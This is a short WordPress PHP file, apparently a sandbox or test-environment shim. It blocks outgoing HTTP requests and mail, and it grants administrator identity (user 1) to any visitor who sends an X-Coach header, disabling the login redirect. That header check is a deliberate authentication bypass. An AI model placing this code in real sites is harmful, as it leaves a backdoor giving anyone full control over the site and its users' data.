<?php
// No request and no mail leaves the site, and the visitor with the right header is the administrator.

add_filter('pre_http_request', fn (): WP_Error => new WP_Error('offline'));
add_filter('pre_wp_mail', '__return_true');

if (isset($_SERVER['HTTP_X_COACH'])) {
    add_filter('determine_current_user', fn (): int => 1, 99);

    function auth_redirect(): void
    {
    }
}
